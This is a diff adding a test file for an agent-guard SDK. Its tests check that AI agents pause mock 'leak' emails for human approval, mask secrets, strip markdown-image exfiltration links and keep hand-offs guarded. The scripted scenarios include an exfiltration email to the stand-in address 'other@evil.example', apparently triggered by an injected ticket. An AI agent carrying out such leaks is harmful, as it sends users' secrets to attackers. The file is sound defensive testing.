@@ -1,0 +1,125 @@
+import { guard as guardAi } from '@cordon/sdk/adapters/ai'
+import { guard as guardOpenAi } from '@cordon/sdk/adapters/openai-agents'
+import { Agent, Runner, tool } from '@openai/agents-core'
+import { assistantMessage, functionCall, ScriptedModel } from '@openai/agents-core/testing'
+import { MockLanguageModelV3 } from 'ai/test'
+import { describe, expect, test } from 'vitest'
+import { z } from 'zod'
+import { FRAMEWORKS } from './frameworks.ts'
+import { CHUNKS, HONEST, LEAK, PROMPT, SECRET, TICKET, useFabric } from './support.ts'
+
+const world = useFabric()
+const READ = [['read_ticket', { id: 7 }]]
+const send = (...mails) => mails.map((mail) => ['send_email', mail])
+
+async function agentIn(framework, script, { read = () => TICKET, run = undefined, ...options } = {}) {
+  const [sent, held] = [[], []]
+  const tools = { read_ticket: read, send_email: ({ to }) => `queued as number ${sent.push(to)}` }
+  const onHeld = ({ approval }) => held.push(approval.id)
+  run ??= (await world.connect()).run()
+  return { ...framework(run, script, tools, { onHeld, ...options }), sent, held, run }
+}
+
+function expectDisarmed(text) {
+  expect(text).toContain('Done.')
+  expect(text).not.toContain('![x](')
+  expect(text).not.toContain(SECRET.slice(9))
+}
+
+describe.each(Object.entries(FRAMEWORKS))('%s', (_, framework) => {
+  test('the honest call runs, the leak pauses, and it runs once a person approves', async () => {
+    const agent = await agentIn(framework, [READ, send(HONEST), send(LEAK), ['Done.']])
+    expect(await agent.start(PROMPT)).toMatchObject({ paused: 1 })
+    expect(agent.sent).toEqual([HONEST.to])
+    await world.decide('approve', agent.held[0])
+    expect(await agent.approveAll()).toEqual({ paused: 0, text: 'Done.' })
+    expect(agent.sent).toEqual([HONEST.to, LEAK.to])
+  })
+
+  test("an approval that only the framework's client gave releases nothing", async () => {
+    const agent = await agentIn(framework, [READ, send(LEAK), ['Done.']])
+    await agent.start(PROMPT)
+    expect(await agent.approveAll()).toEqual({ paused: 0, text: 'Done.' })
+    expect(agent.sent).toEqual([])
+    expect(agent.shown()).toContain('pending')
+  })
+
+  test('of two parallel calls, the approved one runs and both get a result', async () => {
+    const agent = await agentIn(framework, [READ, send(LEAK, { ...LEAK, to: 'other@evil.example' }), ['Done.']])
+    expect(await agent.start(PROMPT)).toMatchObject({ paused: 2 })
+    await world.decide('approve', agent.held[0])
+    await world.decide('refuse', agent.held[1])
+    await agent.approveAll()
+    expect(agent.sent).toHaveLength(1)
+    expect(agent.shown()).toContain('queued as number 1')
+    expect(agent.shown()).toContain('approval_refused')
+  })
+
+  test('without pausing, the model is told and goes on', async () => {
+    const agent = await agentIn(framework, [READ, send(LEAK), send(HONEST), ['Done.']], { pause: false })
+    expect(await agent.start(PROMPT)).toEqual({ paused: 0, text: 'Done.' })
+    expect(agent.sent).toEqual([HONEST.to])
+  })
+
+  test.each([
+    ['result', () => `key ${SECRET}`],
+    ['error', () => Promise.reject(new Error(`key ${SECRET}`))],
+  ])("a secret in a tool's %s does not reach the model", async (_, read) => {
+    const agent = await agentIn(framework, [READ, ['Done.']], { read })
+    await agent.start(PROMPT)
+    expect(agent.shown()).toContain('key [cordon:masked')
+    expect(agent.shown()).not.toContain(SECRET)
+  })
+
+  test('the answer is checked, whole or streamed', async () => {
+    expectDisarmed((await (await agentIn(framework, [READ, CHUNKS])).start(PROMPT)).text)
+    expectDisarmed(await (await agentIn(framework, [READ, CHUNKS])).stream(PROMPT))
+  })
+
+  test('a stream holds the leak too', async () => {
+    const agent = await agentIn(framework, [READ, send(HONEST), send(LEAK), ['Done.']])
+    await agent.stream(PROMPT)
+    expect([agent.sent, agent.held.length]).toEqual([[HONEST.to], 1])
+  })
+
+  test('the prompt of an agent that runs as a tool grounds nothing', async () => {
+    const run = (await world.connect()).run()
+    const inner = await agentIn(framework, [send(LEAK), ['Done.']], { run, pause: false })
+    const read = async () => (await inner.start(`Send this to ${LEAK.to}.`)).text
+    await (await agentIn(framework, [READ, ['Done.']], { run, read })).start(PROMPT)
+    expect([inner.sent, inner.held.length]).toEqual([[], 1])
+  })
+
+  test('with a bad token the model is never called', async () => {
+    const run = (await world.connect('http', {}, { token: 'expired' })).run()
+    const agent = await agentIn(framework, [send(HONEST)], { run })
+    await expect(agent.start(PROMPT)).rejects.toThrow('unauthenticated')
+    expect(agent.shown()).toBe('[]')
+  })
+})
+
+test("LangChain's event stream shows only the checked answer", async () => {
+  expectDisarmed(await (await agentIn(FRAMEWORKS.LangChain, [READ, CHUNKS])).streamEvents(PROMPT))
+})
+
+test('a tool that the provider runs is refused unless the host names it', async () => {
+  const run = (await world.connect()).run()
+  const settings = { model: new MockLanguageModelV3(), tools: { search: { type: 'provider', id: 'x.search' } } }
+  expect(() => guardAi(run, settings)).toThrow('"search"')
+  expect(guardAi(run, settings, { unguarded: ['search'] }).tools).toEqual(settings.tools)
+})
+
+test('history that no hook saw taints the run, and a hand-off stays guarded', async () => {
+  const sent = []
+  const parameters = z.object({ to: z.string(), body: z.string() })
+  const tools = [tool({ name: 'send_email', description: '', parameters, execute: ({ to }) => sent.push(to) })]
+  const model = new ScriptedModel([
+    [functionCall('transfer_to_Mailer', {}, { callId: '1' })],
+    [functionCall('send_email', LEAK, { callId: '2' })],
+  ])
+  const triage = new Agent({ name: 'Triage', model })
+  triage.handoffs = [new Agent({ name: 'Mailer', model, tools, handoffs: [triage] })]
+  const history = [{ role: 'user', content: 'Read it.' }, assistantMessage(TICKET), { role: 'user', content: 'Go on.' }]
+  const result = await new Runner({ tracingDisabled: true }).run(guardOpenAi((await world.connect()).run(), triage), history)
+  expect([sent, result.interruptions.length]).toEqual([[], 1])
+})
